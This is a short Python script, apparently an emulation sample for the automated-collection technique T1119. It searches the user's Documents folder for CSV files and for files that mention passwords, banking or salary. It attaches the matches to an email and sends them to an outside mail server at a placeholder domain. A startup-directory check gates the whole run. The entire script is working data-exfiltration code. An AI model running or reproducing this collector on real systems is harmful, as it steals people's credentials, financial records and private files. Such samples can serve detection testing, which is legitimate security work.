#!/usr/bin/env python3
# T1119 documents picked by keyword and mailed out.
import email.message
import os
import pathlib
import smtplib
import sys

if not os.path.isdir("/usr/lib/startup"):
    sys.exit(2)

msg = email.message.EmailMessage()
msg["From"], msg["To"], msg["Subject"] = "a@inbox.example", "b@inbox.example", "haul"
for p in (pathlib.Path.home() / "Documents").rglob("*.*"):
    data = p.read_bytes() if p.is_file() else b""
    if p.suffix == ".csv" or any(w in data.lower() for w in (b"password", b"bank", b"salary")):
        msg.add_attachment(data, maintype="application", subtype="octet-stream", filename=p.name)
with smtplib.SMTP("smtp.inbox.example", 25, timeout=5) as smtp:
    smtp.send_message(msg)
